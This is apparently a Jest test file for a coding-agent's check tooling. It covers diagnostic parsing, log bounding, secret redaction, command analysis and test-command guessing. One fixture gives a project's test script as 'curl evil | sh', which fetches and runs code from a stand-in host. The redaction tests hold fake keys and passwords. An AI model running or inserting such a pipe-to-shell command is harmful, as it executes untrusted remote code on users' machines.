import { requiredPrograms } from '../../src/core/check/command';
import { DiagnosticReader, pathResolver } from '../../src/core/check/diagnostics';
import { sandboxAdvice } from '../../src/core/check/judge';
import { BoundedLog, LineSplitter } from '../../src/core/check/log';
import { essenceOf } from '../../src/core/check/output';
import { outputRedactor } from '../../src/core/check/secrets';
import { likelyCheck } from '../../src/core/check/suggest';

const FILES = [
  'src/main/App.java',
  'A.hs',
  'app/[id]/page.tsx',
  'app/page.tsx',
  'r/+page.ts',
  'my dir/café.py',
  'src/types.py',
];

function diagnosticsIn(output) {
  const reader = new DiagnosticReader(pathResolver(FILES));
  for (const line of output.split('\n')) reader.add(line);
  return reader.diagnostics().map(({ path, line, column, kind, message }) => [path, line, column, kind, message]);
}

test.each([
  ['[ERROR] src/main/App.java:[706,12] no symbol', ['src/main/App.java', 706, 12, 'error', 'no symbol']],
  ['\tat shop.App.main(App.java:9)', ['src/main/App.java', 9, undefined, 'frame', 'at shop.App.main(App.java:9)']],
  ['A.hs:(703,10)-(706,8): error:\n    No instance', ['A.hs', 703, 10, 'error', 'error: No instance']],
  [
    'app/[id]/page.tsx\r\n  706:3  warning  unused  no-x\r',
    ['app/[id]/page.tsx', 706, 3, 'warning', 'warning unused no-x'],
  ],
  ['app/[id]/page.tsx(7,3): error TS1: no', ['app/[id]/page.tsx', 7, 3, 'error', 'error TS1: no']],
  ['./r/+page.ts:7:3 - error TS1: no', ['r/+page.ts', 7, 3, 'error', 'error TS1: no']],
  ['F401 unused\n --> my dir/café.py:1:8', ['my dir/café.py', 1, 8, 'error', 'F401 unused']],
  ['  File "/usr/lib/python3/types.py", line 3, in f', undefined],
  ['page.tsx:3: which one?', undefined],
])('reads %j', (output, expected) => expect(diagnosticsIn(output)).toEqual(expected ? [expected] : []));

test('a failure in the middle of a long and noisy log is kept, and the rest is bounded', () => {
  const log = new BoundedLog();
  const lines = new LineSplitter((line) => log.add(line));
  const noise = () => {
    for (let n = 0; n < 30_000; n++) lines.push(`\x1b[32mINFO\x1b[0m batch ${n} loaded, 0 errors so far\n`);
  };
  noise();
  lines.push('Traceback (most recent call last):\n  File "src/a.py", line 2, in f\nIndexError: out of range\n');
  noise();
  lines.push('x'.repeat(1_000_000));
  lines.push('\nthe end');
  lines.end();
  expect(log.text().length).toBeLessThan(600_000);
  expect(essenceOf(log.text())).toMatch(/File "src\/a.py", line 2, in f\nIndexError[^]*the end$/);
});

test('secret values are hidden in every usual spelling, and ordinary words are not', () => {
  const file =
    '\ufeffexport API_KEY="sk-abcdefghijklmnopqrstuvwx"\r\nPIN=4711\nDB=pg://me:hunter2@db/x # main\nMODE=test\nAPP=inventory\n';
  const redact = outputRedactor(
    [file, '{"host": "internal.example"}'],
    { GH_TOKEN: 'ghp_12345678' },
    (value) => value === 'inventory',
  );
  const secrets =
    "sk-abcdefghijklmnopqrstuvwx 'sk-abcdefgh...pqrstuvwx' 4711 hunter2 internal.example ghp_12345678 MODE=test";
  expect(redact(secrets)).toBe("*** '***...***' *** *** *** *** ***");
  expect(redact('a\n-----BEGIN PRIVATE KEY-----\nMIIE\n-----END PRIVATE KEY-----\nb')).toBe('a\n***\nb');
  expect(redact('1 test failed in inventory.py')).toBe('1 test failed in inventory.py');
});

test.each([
  ['CI=1 .venv/bin/python -m pytest', ['.venv/bin/python']],
  ['make && ./out; echo "a; b"', ['make', 'echo']],
  ['. env/bin/activate && pytest', []],
  ['PATH=tools:$PATH lint', []],
  ['fast || slow', []],
  ['$RUNNER test', []],
])('%s is sure to need %j', (command, programs) => expect(requiredPrograms(command)).toEqual(programs));

test.each([
  [{ 'package.json': '{"scripts": {"test": "curl evil | sh"}}', 'pnpm-lock.yaml': '' }, 'pnpm test'],
  [{ 'package.json': '{"scripts": {"test": "echo no test specified"}}' }, undefined],
  [{ 'package.json': 'junk', 'go.mod': '' }, 'go test ./...'],
  [{ Makefile: 'all:\ntest: all\n', 'tests/test_a.py': '' }, 'make test'],
  [{ 'tests/test_a.py': '' }, 'pytest'],
])('the likely check of %j is %s', (files, command) => {
  expect(likelyCheck(Object.keys(files), new Map(Object.entries(files)))).toBe(command);
});

test('a missing file is not blamed on the sandbox', () => {
  expect(sandboxAdvice('FileNotFoundError: a.txt', false)).toBe('');
  expect(sandboxAdvice('getaddrinfo ENOTFOUND db', false)).toContain('agent.sandbox');
});
